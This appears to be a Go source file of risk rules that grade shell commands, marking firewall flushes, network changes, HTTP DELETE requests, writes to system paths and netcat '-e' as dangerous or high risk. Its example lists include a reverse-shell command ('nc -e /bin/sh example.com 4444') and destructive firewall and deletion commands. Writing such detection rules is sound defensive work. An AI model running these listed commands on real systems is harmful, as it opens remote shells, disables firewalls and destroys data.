package risk

const firewalls = "iptables ip6tables ebtables arptables nft ufw firewall-cmd ipset"

var networkRules = []rule{
	{
		programs: firewalls, when: "-F|--flush|-X|--delete-chain|--panic-on|~flush|~disable|~reset|~destroy, -P|--policy ~DROP",
		level: Dangerous, why: "takes down the firewall, or cuts the machine off", instead: noPrivilege, lasting: true,
		yes: []string{"iptables -t nat -F", "nft flush ruleset", "ufw --force reset", "iptables-nft -P INPUT DROP"}, no: []string{"iptables -L", "ufw allow 22"},
	},
	{
		programs: firewalls, when: "-L|--list|-S|--list-all|--state, list|status|show",
		level: Medium, why: "lists firewall rules", instead: noPrivilege,
		yes: []string{"iptables -L -n", "ufw status"}, no: []string{"ufw enable"},
	},
	{
		programs: "ip route tc bridge arp brctl nmcli iw wg ethtool networkctl",
		when:     "~add|~del|~delete|~set|~change|~replace|~append|~flush|~down|~up|~off|~on|~modify|~disconnect|~delbr|~delif|~exec !~show",
		level:    High, why: "changes the machine's network set-up", instead: noPrivilege, lasting: true,
		yes: []string{"ip link set eth0 down", "ip route flush table main", "route del default", "nmcli networking off"},
		no:  []string{"ip a", "ip -br addr show up", "route -n"},
	},
	{
		programs: "ip route ifconfig", when: "$, * $, * show|list|ls|get",
		level: Low, why: onlyReads,
		yes: []string{"ip addr", "ip route show", "ifconfig eth0"}, no: []string{"ifconfig eth0 down", "ip l s eth0 down"},
	},
	{
		programs: firewalls + " ip ifconfig ifdown ifup netplan dhclient wg-quick rfkill",
		level:    High, why: "changes the machine's network set-up", instead: noPrivilege, lasting: true,
		yes: []string{"ifconfig eth0 down", "ifdown eth0", "iptables -A INPUT -j DROP"}, no: []string{"ifconfig -a"},
	},
	{
		programs: "curl wget http https xh", when: "-X=delete|--request=delete|--method=delete|DELETE !@loopback",
		level: High, why: "asks a server to delete something", lasting: true,
		yes: []string{"curl -X DELETE https://example.com/x", "curl -sXDELETE example.com/x", "http DELETE example.com/x"},
		no:  []string{"curl -X POST https://example.com/x", "curl -X DELETE http://localhost:3000/todos/1"},
	},
	{
		programs: "curl", when: "-X=delete|--request=delete ~*:9200*|~*/_all*, ~*/_delete_by_query*",
		level: High, why: "asks a server to delete something", lasting: true,
		yes: []string{"curl -X DELETE localhost:9200/logs"}, no: []string{"curl localhost:9200/_all"},
	},
	{
		programs: "curl wget", when: "-o=/usr/*|-o=/etc/*|-O=/usr/*|-O=/etc/*|--output=/usr/*|--output=/etc/*",
		level: High, why: changesSystemFiles,
		yes: []string{"curl -Lo /usr/local/bin/x https://example.com/x"}, no: []string{"curl -o x https://example.com/x"},
	},
	{
		programs: "nc ncat netcat socat", when: "-e|--exec|--sh-exec|~exec:*|~EXEC:*|~system:*|~SYSTEM:*",
		level: High, why: "lets the other end of a connection run commands",
		yes: []string{"nc -e /bin/sh example.com 4444"}, no: []string{"nc -z localhost 80"},
	},
	{
		programs: "scp rsync", when: "@to-host !-n !--dry-run",
		level: High, why: "overwrites files on another machine", instead: noSSH, lasting: true,
		yes: []string{"scp a host:/srv/", "rsync -a . host:site"}, no: []string{"scp host:a .", "rsync -a a/ b/"},
	},
	{
		programs: "ssh scp sftp ssh-copy-id mosh",
		level:    Medium, why: usesNetwork, instead: noSSH,
		yes: []string{"ssh host uptime"}, no: []string{"ssh-keygen -t ed25519"},
	},
	{
		programs: "curl wget http https xh nc ncat netcat socat ping dig nslookup host traceroute whois telnet aria2c",
		level:    Medium, why: usesNetwork,
		yes: []string{"curl -s https://example.com", "ping -c1 example.com"}, no: []string{"curl --version"},
	},
}
